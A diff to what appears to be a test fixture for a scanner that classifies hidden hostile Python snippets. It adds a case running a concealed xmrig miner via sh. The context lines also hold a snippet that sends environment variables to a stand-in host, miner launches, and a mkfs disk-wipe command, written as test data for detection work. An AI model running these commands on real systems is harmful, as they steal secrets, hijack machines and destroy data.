@@ -72,6 +72,10 @@ SENDS = "import os, urllib.request as u; u.urlopen('http://a.invalid', str(os.en
 PYTHON_ACTS = {
     "system": (shell("xmrig"), "mine-currency"),
     "list": (f"subprocess.run({hidden('mkfs.ext4 /dev/sdzz')}.split())", "overwrite-disk"),
+    "options before the code": (
+        f"subprocess.run(['sh', '-ce', '--', {hidden('xmrig')}])",
+        "mine-currency",
+    ),
     "own session": (f"subprocess.run([{hidden(MINER)}], start_new_session=True)", "mine-currency"),
     "exec": (f"os.execv({hidden(MINER)}, ['ls'])", "mine-currency"),
     "not installed": (f"subprocess.run([{hidden('minerd')}])", "mine-currency"),
